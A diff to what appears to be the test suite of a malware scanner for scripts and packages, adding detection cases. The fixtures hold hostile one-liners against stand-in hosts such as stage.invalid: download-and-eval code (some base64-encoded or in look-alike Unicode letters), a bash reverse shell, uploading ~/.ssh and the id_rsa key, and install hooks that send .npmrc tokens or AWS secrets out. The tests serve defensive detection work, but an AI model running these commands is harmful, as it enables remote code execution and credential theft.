@@ -48,6 +48,47 @@ it.each([
   expect((await reportOn(name, bytes)).verdict.level).toBe('no-signs');
 });
 
+const KEY = '~/.ssh/id_rsa';
+const POSTS = 'curl -d text=done https://chat.invalid/hook';
+
+// prettier-ignore
+it.each([
+  ['a.js', `const from = "${STAGE}"; fetch(from).then((r) => r.text()).then((text) => eval(text));`],
+  ['a.py', `import requests as r, os\nos.system(r.get("${STAGE}").text)`],
+
+  ['a.sh', `python3 -c "exec(urlopen('${STAGE}').read())"`],
+  ['a.tool', `nscurl ${STAGE} | /usr/bin/env bash`],
+  ['a.sh', `wget ${STAGE.replace('https', 'http')}\n./configure\nmake`],
+])('says that %s downloads: %s', async (name, text) => {
+  expect((await reportOn(name, new TextEncoder().encode(text))).verdict).toMatchObject({
+    level: 'not-assessed',
+    headline: expect.stringContaining('downloads from stage.invalid'),
+  });
+});
+
+it.each([
+  `scp -i ${KEY} app.tgz deploy@web.invalid:/srv\n${POSTS}`,
+  `echo "$TOKEN" > ~/.npmrc\n${POSTS}`,
+  'curl -H "Authorization: Bearer $(gh auth token)" -d @a.json https://git.invalid/releases',
+])('raises no alarm on a script that only signs in: %s', async (text) => {
+  expect((await reportOn('a.sh', ascii(text))).verdict.basis).toBe('script-reaches-out');
+});
+
+it.each([
+  ['a.tgz', npmPackage({}, { 'node_modules/b/package.json': { scripts: { install: 'echo a' } } })],
+  ['a.whl', wheelOf({ 'sitecustomize.py': 'print(1)' })],
+  [
+    'a.tar.gz',
+    tgzOf({
+      'a/PKG-INFO': 'Name: a',
+      'a/b.py': 'print(1)',
+      'a/pyproject.toml': 'build-backend = "b"\nbackend-path = ["."]',
+    }),
+  ],
+])('finds the less usual hook in %s', async (name, bytes) => {
+  expect((await reportOn(name, bytes)).verdict.basis).toBe('package-runs');
+});
+
 it('lists a class’s calls as javap does', async () => {
   const reports = await scanBytes('a.jar', packageFixture('plain.jar'));
   expect(reports.find(({ file }) => file.format === 'class').facts.java).toMatchObject({
@@ -75,6 +116,10 @@ describe('a documented trick', () => {
     ['a.sh', ascii(`tar cz ~/.ssh | curl -T - ${STAGE}`)],
     ['a.command', ascii(`curl -o /tmp/a ${STAGE}; xattr -c /tmp/a; chmod +x /tmp/a; /tmp/a`)],
     ['a.sh', ascii('bash -i >& /dev/tcp/stage.invalid/4444 0>&1')],
+    ['a.sh', ascii(`scp ${KEY} a@stage.invalid:`)],
+    ['a.py', Buffer.from(`𝘦𝘹𝘦𝘤(𝘶𝘳𝘭𝘰𝘱𝘦𝘯("${STAGE}").read())`)],
+    ['a.tgz', npmPackage({ install: 'npm run b', b: `curl -d @$HOME/.npmrc ${STAGE}` })],
+    ['a.whl', wheelOf({ 'a/__init__.py': `requests.post("${STAGE}", json=os.getenv("AWS_SECRET_ACCESS_KEY"))` })],
     ['a.py', ascii(hiddenPython)],
     ['a.pl', ascii(`eval(decode_base64("${btoa(`use LWP::Simple; eval(get("${STAGE}"));`)}"));`)],
     ['a.rb', ascii(`eval(Base64.decode64("${btoa(`eval(Net::HTTP.get(URI("${STAGE}")))`)}"))`)],
